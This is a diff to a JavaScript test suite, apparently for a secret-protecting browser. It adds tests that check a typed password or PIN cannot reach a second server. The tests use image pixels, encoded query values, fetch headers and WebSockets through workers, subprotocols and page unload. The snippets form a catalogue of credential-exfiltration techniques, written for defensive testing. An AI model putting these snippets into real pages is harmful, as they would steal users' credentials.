@@ -22,9 +22,10 @@ async function startStranger(t) {
   const server = http.createServer();
   const heard = [];
   const site = await startSite(t, {}, { server });
-  new WebSocketServer({ server }).on("connection", (socket, { url }) => {
-    heard.push(url);
+  new WebSocketServer({ server }).on("connection", (socket, { url, headers }) => {
+    heard.push(url + JSON.stringify(headers));
     socket.on("message", (message) => heard.push(String(message)));
+    socket.on("close", () => heard.push("closed"));
   });
   const url = site.url.replace("127.0.0.1", "localhost");
   const all = () => [
@@ -50,6 +51,7 @@ const WAYS = {
   events: "const source = new EventSource(to); source.onerror = () => source.close()",
   beacon: "navigator.sendBeacon(base, new Blob([mark]))",
   header: "fetch(base, { mode: 'no-cors', headers: { 'content-language': value, accept: mark.split('=')[0] } })",
+  accept: "fetch(base + '?' + mark.split('=')[0], { mode: 'no-cors', headers: { accept: value } })",
   redirect: "new Image().src = '/hop?' + mark",
   worker: "new Worker(URL.createObjectURL(new Blob([`importScripts('${to}')`])))",
   large: "fetch(base, { method: 'POST', mode: 'no-cors', body: 'x'.repeat(2 ** 21) + mark })",
@@ -93,6 +95,23 @@ for (const pin of ["4711", "90210417"])
     await browser.call(browser.click("Go"));
     await eventually(() => stranger.got("time=").length, "the harmless request");
     assert.deepEqual(stranger.got("pin="), []);
+  });
+
+for (const [secret, forms] of [
+  ["Grüße-aus-Köln7", ["escape(pw.value)", "btoa('ann:' + pw.value)"]],
+  ["902104", ["'1001,' + pw.value", "btoa(JSON.stringify({ pin: pw.value }))"]],
+])
+  test(`the secret ${secret} is found as ${forms.join(" and as ")}`, async (t) => {
+    const stranger = await startStranger(t);
+    const pixels = [...forms.map((form) => `'leak=' + ${form}`), "'plain'"].map(
+      (query) => `new Image().src = '${stranger.url}/collect?' + ${query}`,
+    );
+    const site = await startSite(t, { "/": `${FIELD}<button onclick="${pixels.join(";")}">Go</button>` });
+    const browser = await openBrowser(t, site.url, { secrets: secrets(secret) });
+    await enter(browser);
+    await browser.call(browser.click("Go"));
+    await eventually(() => stranger.got("?plain").length, "the harmless request");
+    assert.deepEqual(stranger.got("leak="), []);
   });
 
 test("a secret in the page's own address is not passed on as a referrer, nor as a part of a host's name", async (t) => {
@@ -151,6 +170,38 @@ for (const way of ["Text", "Bytes", "Address"])
       async () => stranger.got(PASSWORD).length || (await browser.look(), browser.shows("Closed")),
       "its end",
     );
+    assert.deepEqual(stranger.got(PASSWORD), []);
+  });
+
+/** Each has `before` run when the page loads, and `send` when it has the secret. `to` is the other host. */
+const SOCKET_WAYS = {
+  "a shared worker": { before: "worker = new SharedWorker('/worker.js')", send: "worker.port.postMessage(value)" },
+  "a service worker": {
+    before: "navigator.serviceWorker.register('/worker.js')",
+    send: "navigator.serviceWorker.ready.then(({ active }) => active.postMessage(value))",
+  },
+  "a Blob": { send: "socket.send(new Blob([value]))" },
+  "a page that then hangs": { send: "socket.send(value); for (const end = Date.now() + 3000; Date.now() < end; );" },
+  "a page as it leaves": { send: "onpagehide = () => socket.send(value); location = '/?again'" },
+  "a subprotocol": { send: "new WebSocket(to, ['token', value]).onclose = () => socket.close()" },
+};
+
+for (const [way, { before = "socket = new WebSocket(to)", send }] of Object.entries(SOCKET_WAYS))
+  test(`a secret does not leave by a WebSocket through ${way}`, async (t) => {
+    const stranger = await startStranger(t);
+    const worker = `const socket = new WebSocket("${stranger.socketUrl}/open");
+      onmessage = ({ data }) => socket.send(data);
+      onconnect = ({ ports }) => (ports[0].onmessage = onmessage);`;
+    const site = await startSite(t, {
+      "/": `${FIELD}<button onclick="send(pw.value)">Go</button>
+        <script>const to = "${stranger.socketUrl}/open"; ${before}; function send(value) { ${send} }</script>`,
+      "/worker.js": (_, response) => void response.writeHead(200, { "content-type": "text/javascript" }).end(worker),
+    });
+    const browser = await openBrowser(t, site.url, { secrets: secrets(PASSWORD) });
+    await eventually(() => stranger.got("/open").length, "the socket");
+    await enter(browser);
+    await browser.call(browser.click("Go"));
+    await eventually(() => stranger.got(PASSWORD).length || stranger.got("closed").length, "the socket's end");
     assert.deepEqual(stranger.got(PASSWORD), []);
   });
 
